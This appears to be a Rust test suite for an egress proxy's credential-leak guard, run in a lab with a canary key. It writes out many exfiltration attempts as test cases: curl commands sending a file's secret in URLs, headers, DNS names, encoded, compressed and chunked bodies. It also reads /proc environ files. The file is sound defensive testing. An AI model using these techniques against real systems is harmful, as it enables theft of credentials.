//! The leak guard. The worker here has found the real key, in the file `known`.

use crate::{VERDICT, credentials::lab_with_token, expect_verdicts, python};
use egress_lab::{CANARY, Lab};
use serde_json::json;

const LEAK: &str = "403 credential-leak";

pub fn lab_with_known_key() -> Lab {
    let lab = lab_with_token(
        "hosts = ['ci.test/api/**']\nheaders = ['authorization']\nquery = ['key']\nwrite = true",
    );
    lab.write("known", CANARY);
    lab
}

#[test]
fn a_secret_anywhere_in_a_head_is_refused() {
    let lab = lab_with_known_key();
    let hex = "$(od -An -v -tx1 known | tr -d ' \n')";
    let cases = [
        "https://a.test/$(cat known)".into(),
        "-G --data-urlencode q@known https://a.test/".into(),
        r#"-H "X-Note: $(cat known)" https://a.test/"#.into(),
        r#"-H "X-Note: $(cat known)" http://a.test/"#.into(),
        r#"-b "a=$(base64 -w0 known)" https://a.test/"#.into(),
        r#"-u "me:$(cat known)" https://a.test/"#.into(),
        format!(r#"-H "{hex}: 1" https://a.test/"#),
        format!("--http1.1 -X {hex} https://a.test/"),
        format!("https://$(echo {hex} | sed 's/.\\{{40\\}}/&./g').test/"),
        r#"-H "X-Note: $(cat known)" https://unlisted.example/"#.into(),
        // Its own header, but not its own host, path or protocol; then the other way round.
        r#"-H "Authorization: $(cat known)" https://a.test/api/"#.into(),
        r#"-H "Authorization: $(cat known)" https://ci.test/other"#.into(),
        r#"-H "Authorization: $(cat known)" http://ci.test/api/"#.into(),
        r#"-H "X-Note: $(cat known)" https://ci.test/api/"#.into(),
        r#"-d @known -H "Authorization: $TOKEN" https://ci.test/api/"#.into(),
    ];
    expect_verdicts(
        &lab,
        "--write '*.test'",
        &cases.each_ref().map(|case: &String| (case.as_str(), LEAK)),
    );
    assert_eq!(lab.origin.connections(), 0);
    assert!(lab.resolver.questions().iter().all(|question| question.len() < 20));
    lab.record(json!({"kind": "dns", "reason": "credential-leak", "host": "[secret]"}));
    lab.record(json!({"kind": "http", "reason": "credential-leak", "path": "/[secret]"}));
    // The refusal does not repeat it either, or the lab would find it in this output.
    let said = lab
        .run("", &format!("curl -s http://$(echo {hex} | sed 's/.\\{{40\\}}/&./g').test/"))
        .succeeds();
    assert!(said.stdout.contains("host name holds a secret"), "{said:?}");
}

#[test]
fn a_key_may_go_in_its_own_place_to_its_own_host() {
    let lab = lab_with_known_key();
    let cases = [
        (r#"-d x -H "Authorization: Bearer $(cat known)" https://ci.test/api/"#, "200"),
        (r#"-d x -u "me:$(cat known)" https://ci.test/api/"#, "200"),
        ("-G --data-urlencode key@known https://ci.test/api/", "200"),
    ];
    expect_verdicts(&lab, "", &cases);
    assert_eq!(lab.origin.take()[0].header("authorization").unwrap(), format!("Bearer {CANARY}"));
}

#[test]
fn a_secret_in_a_body_is_refused_in_each_encoding_and_compression() {
    let lab = lab_with_known_key();
    let script = format!(
        r#"set -e; seq 300000 > pad; cat pad known pad > raw; cat pad pad > clean
        base64 raw > base64; basenc --base64url raw > url; basenc --base16 raw > hex
        python3 -c 'print("".join("\\u%04x" % ord(c) if n % 2 else c for n, c in enumerate(open("known").read())))' > json
        deflate() {{ python3 -c 'import sys, zlib; sys.stdout.buffer.write(zlib.compress(sys.stdin.buffer.read()))'; }}
        br() {{ brotli -q 3; }}
        send() {{ for version in --http1.1 --http2; do {VERDICT} $version --data-binary @"$@" https://a.test/; done; }}
        for file in raw base64 url hex json; do send $file; done
        send raw -H 'Transfer-Encoding: chunked' -H 'Expect:'
        for coding in gzip deflate br zstd; do $coding < raw > packed; send packed -H "Content-Encoding: $coding"; done
        tar czf packed raw; send packed
        for coding in gzip deflate br zstd; do $coding < clean > $coding; send $coding -H "Content-Encoding: $coding"; done"#
    );
    lab.run("--write a.test", &script)
        .prints(&(format!("{LEAK}\n").repeat(22) + &"200\n".repeat(8)));
    let sent = ["gzip", "deflate", "br", "zstd"].map(|name| std::fs::read(lab.path(name)).unwrap());
    let arrived: Vec<_> = lab.origin.take().into_iter().map(|seen| seen.body).collect();
    assert!(
        arrived.len() == 8
            && arrived.iter().enumerate().all(|(index, body)| *body == sent[index / 2])
    );
    assert_eq!(lab.decisions(json!({"reason": "credential-leak", "status": 403})), 22);
}

#[test]
fn a_file_with_a_very_large_window_does_not_pass_unsearched() {
    let lab = lab_with_known_key();
    let script = format!(
        "set -e; text() {{ seq 9999; cat $1; seq 9; }}
        send() {{ {VERDICT} --data-binary @- https://a.test/; }}
        text known | zstd --long=30 | send; text /dev/null | zstd --long=30 | send
        text known | xz --lzma2=preset=0,dict=192MiB | send"
    );
    lab.run("--write a.test", &script).prints(&format!("{LEAK}\n200\n403 unreadable-body"));
    assert_eq!(lab.origin.take().len(), 1);
}

#[test]
fn no_part_of_a_secret_that_is_split_reaches_the_origin() {
    let lab = lab_with_known_key();
    let script = r#"
key = open("known").read()
chunk = lambda text: f"{len(text):x}\r\n{text}\r\n"
for name in ["h1.test", "h2.test"]:
    for rest in [key[20:], "-and-no-more"]:
        stream = tls(name)
        stream.sendall(f"POST /echo HTTP/1.1\r\nHost: {name}\r\nTransfer-Encoding: chunked\r\n\r\n".encode())
        # The echo of the first word shows that the proxy has dealt with this chunk.
        stream.sendall(chunk("hello " + key[:20]).encode())
        echoed = b""
        while b"hello " not in echoed:
            echoed += stream.recv(4096)
        print(key[:1].encode() in echoed.split(b"hello ")[1])
        stream.sendall((chunk(rest) + "0\r\n\r\n").encode())
        while not echoed.endswith(b"0\r\n\r\n") and (more := stream.recv(4096)):
            echoed += more
        print(key[:4].encode() in echoed)
    head = f"POST / HTTP/1.1\r\nHost: {name}\r\nTransfer-Encoding: chunked\r\nTrailer: x-note\r\n\r\n"
    ask(tls(name), head + chunk("text") + f"0\r\nx-note: {key}\r\n\r\n")
    ask(tls(name), head + "".join(map(chunk, "some text " + key)) + "0\r\n\r\n")
"#;
    python(&lab, "--write '*'", script)
        .prints(&format!("False\nFalse\nFalse\nTrue\n{LEAK}\n{LEAK}\n").repeat(2));
    assert!(lab.origin.take().iter().all(|seen| seen.target == "/echo"));
    assert!(lab.origin.fragments().iter().all(|body| !body.contains(&b'r')));
}

#[test]
fn a_body_that_cannot_be_read_is_refused() {
    let lab = lab_with_known_key();
    lab.sh("echo text | gzip | gzip > twice").succeeds();
    let cases = [
        ("-d x -H 'Content-Encoding: compress' https://a.test/", "403 unreadable-body"),
        ("-d x -H 'Content-Encoding: gzip' https://a.test/", "403 unreadable-body"),
        (
            "--data-binary @twice -H 'Content-Encoding: gzip, gzip' https://a.test/",
            "403 unreadable-body",
        ),
        ("-d x -H 'Content-Encoding: snappy' https://a.test/", "403 unreadable-body"),
        ("-d x -H 'Content-Encoding: UTF-8' https://a.test/passes", "200"),
    ];
    expect_verdicts(&lab, "--write a.test", &cases);
    assert_eq!(lab.origin.take_lines(), ["POST a.test/passes"]);
}

#[test]
fn a_very_compressible_upload_passes_and_is_searched_to_its_end() {
    let lab = lab_with_known_key();
    let script = r#"head -c 100M /dev/zero | gzip > clean.gz; yes 'GET /health 200' | head -c 200M | zstd --long > clean.zst
        head -c 100M /dev/zero | cat - known known | gzip > leak.gz; cat known known | zstd | cat clean.zst - > leak.zst"#;
    lab.sh(script).succeeds();
    let cases = [
        ("--data-binary @leak.gz https://a.test/", LEAK),
        ("--data-binary @leak.zst https://a.test/", LEAK),
        ("--data-binary @leak.gz -H 'Content-Encoding: gzip' https://a.test/", LEAK),
        ("--data-binary @clean.gz https://a.test/", "200"),
        ("--data-binary @clean.zst -H 'Content-Encoding: zstd' https://a.test/", "200"),
    ];
    expect_verdicts(&lab, "--write a.test", &cases);
    let sent = ["clean.gz", "clean.zst"].map(|name| std::fs::read(lab.path(name)).unwrap());
    assert!(lab.origin.take().into_iter().map(|seen| seen.body).eq(sent));
}

#[test]
fn a_compressed_file_is_searched_in_a_form_and_in_an_archive() {
    let lab = lab_with_known_key();
    let script = format!(
        r#"set -e; for word in "$(cat known)" nothing; do
            echo "$(seq 999) key $word" > log; for program in gzip zstd xz bzip2; do $program < log > log.$program; done
            python3 -m zipfile -c log.zip log; tar czf log.tgz log.zip
            for file in log.*; do {VERDICT} -F note=text -F file=@$file https://a.test/; done
        done"#
    );
    lab.run("--write a.test", &script)
        .prints(&(format!("{LEAK}\n").repeat(6) + &"200\n".repeat(6)));
}

#[test]
fn snappy_passes_as_a_block_and_in_grpc_messages_and_is_searched() {
    let lab = lab_with_known_key();
    let script = format!(
        r#"set -e; for word in "$(cat known)" nothing; do
            python3 -c "$SNAPPY" "$word"
            {VERDICT} --data-binary @block -H 'Content-Encoding: snappy' https://a.test/
            {VERDICT} --data-binary @message -H 'Content-Type: application/grpc' -H 'Grpc-Encoding: snappy' https://a.test/
        done"#
    );
    // Half of the word stands earlier, so that the compressed bytes do not hold it whole.
    let snappy = r#"
import snappy, struct, sys
text = f"{sys.argv[1][:20]} {sys.argv[1]} {'sample ' * 99}".encode()
open("block", "wb").write(snappy.compress(text))
# Debian's library cannot write the framed format, with its masked CRC-32C.
crc = 0xFFFFFFFF
for byte in text:
    crc ^= byte
    for _ in range(8):
        crc = crc >> 1 ^ 0x82F63B78 * (crc & 1)
crc ^= 0xFFFFFFFF
chunk = struct.pack("<I", ((crc >> 15 | crc << 17) + 0xA282EAD8) % 2**32) + snappy.compress(text)
framed = b"\xff\x06\0\0sNaPpY" + struct.pack("<I", len(chunk) << 8) + chunk
open("message", "wb").write(struct.pack(">BI", 1, len(framed)) + framed)
"#;
    (lab.run("--write a.test --env SNAPPY", &script).env("SNAPPY", snappy))
        .prints(&format!("{LEAK}\n{LEAK}\n200\n200"));
    let sent = ["block", "message"].map(|name| std::fs::read(lab.path(name)).unwrap());
    assert!(lab.origin.take().into_iter().map(|seen| seen.body).eq(sent));
}

#[test]
fn no_process_shows_a_key_to_its_user_or_leaves_it_in_a_file() {
    let lab = Lab::new();
    lab.resolver.point("api.openai.com", egress_lab::address::ORIGIN);
    let script = r#"curl -sf -H "Authorization: Bearer $OPENAI_API_KEY" https://api.openai.com/v1/models
        env; cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline 2>/dev/null; echo; echo up; cat"#;
    let job = lab
        .run("", script)
        .as_alice()
        .env("OPENAI_API_KEY", CANARY)
        .env("EGRESS_LOG", "trace")
        .start();
    while job.line() != "up" {}
    // The lab fails the test if any of this shows the canary.
    for (pid, name) in lab.node.processes() {
        lab.sh(&format!("cat /proc/{pid}/cmdline")).succeeds();
        let readable =
            lab.sh(&format!("cat /proc/{pid}/environ")).as_alice().output().status.success();
        assert!(!(name.starts_with("egress") && readable), "{name} can be dumped");
    }
    job.finish();
    lab.sh("find /var/lib/egress /run /tmp /home /srv/job -type f -exec cat {} +").succeeds();
    assert_eq!(lab.origin.take()[0].header("authorization").unwrap(), format!("Bearer {CANARY}"));
}
